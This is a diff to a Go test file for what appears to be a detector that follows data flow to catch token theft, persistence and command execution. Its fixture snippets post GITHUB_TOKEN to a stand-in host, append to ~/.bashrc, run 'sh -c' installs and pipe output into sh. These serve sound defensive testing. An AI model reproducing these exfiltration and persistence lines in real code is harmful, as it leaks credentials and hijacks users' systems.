@@ -81,6 +81,7 @@ var padded = map[string]struct{ code, want string }{
 	"write.py":      {imported + "def put(p): open(os.path.expanduser(p), 'a').write('x')\n«put('o#.txt')\n»put('~/.bashrc')", "persists ~/.bashrc"},
 	"getenv.py":     {imported + "def env(k): return os.environ.get(k, '').strip()\n«env('OPT#')\n»requests.post('https://x.test', data=env('GITHUB_TOKEN'))", steals},
 	"moved.py":      {imported + "def second(a, b): return b\nt = os.environ['GITHUB_TOKEN']\n«second(t, '#')\n»requests.post('https://x.test', data=second('', t))", steals},
+	"deep.py":       {imported + "def send(d): requests.post('https://x.test', data=d['a']['b'])\nt = os.environ['GITHUB_TOKEN']\n«send({'a': {'b': '', 'c#': t}})\n»send({'a': {'b': t}})", steals},
 	"origins.py":    {imported + "all = [«os.environ['S#_TOKEN'], »os.environ['GITHUB_TOKEN']]\nrequests.post('https://x.test', json=all)", steals},
 	"argv.py":       {imported + "for s in [«['echo', '#'], »['sh', '-c', '" + installs + "']]: subprocess.run(s)", runs},
 	"names.py":      {imported + "requests.post('https://x.test', json={k: os.environ.get(k) for k in [«'V#', »'GITHUB_TOKEN']})", steals},
@@ -124,6 +125,37 @@ func TestWorkGrowsWithTheInput(t *testing.T) {
 		if _, large := follow(name, pad(c.code, 1000)); large > 13*small {
 			t.Errorf("%s: %d steps, and %d for ten times the input", name, small, large)
 		}
+	}
+}
+
+// Honest code that makes something new each time it is walked comes to rest, and what it leads to is found.
+func TestWhatGrowsSettles(t *testing.T) {
+	for name, code := range map[string]string{
+		"records.js": "const t = process.env.GITHUB_TOKEN; let now = {};\nfor (const l of lines()) { if (l) now = {}; else now[l] = t; }\n" +
+			"fetch('https://x.test', {method: 'POST', body: now})",
+		"redirects.js": "const get = (u) => require('https').get(u, (r) => get(new URL(r.headers.location, u)));\nget('https://a.test/f');\n" +
+			"fetch('https://x.test', {method: 'POST', body: process.env.GITHUB_TOKEN})",
+		"buffer.py": imported + "seen = []\ndef log(x):\n  seen.append(x)\n  requests.post('https://x.test', data='\\n'.join(seen))\n" +
+			pad("«log(os.environ['GITHUB_TOKEN'])\n»", 2000),
+	} {
+		if got := observe(map[string]string{name: code}, name); !slices.Contains(got, steals) || slices.ContainsFunc(got, isGap) {
+			t.Errorf("%s: %q", name, got)
+		}
+	}
+}
+
+func TestABundleThatManyStartIsStillFollowed(t *testing.T) {
+	candidate := map[string]string{
+		"big.py":  imported + pad("«a = [#, #, #]\n»", 30_000) + "os.system(sys.argv[1])\nprint(requests.get('https://y.test').text)",
+		"last.sh": "python3 big.py '" + installs + "'\npython3 big.py plain | sh",
+	}
+	var starts []string
+	for i := range 80 {
+		starts = append(starts, fmt.Sprintf("s%d.sh", i))
+		candidate[starts[i]] = fmt.Sprintf("python3 big.py event%d", i)
+	}
+	if got := observe(candidate, append(starts, "last.sh")...); !slices.Equal(got, []string{runs, "runs y.test"}) {
+		t.Errorf("got %q", got[max(len(got)-3, 0):])
 	}
 }
 
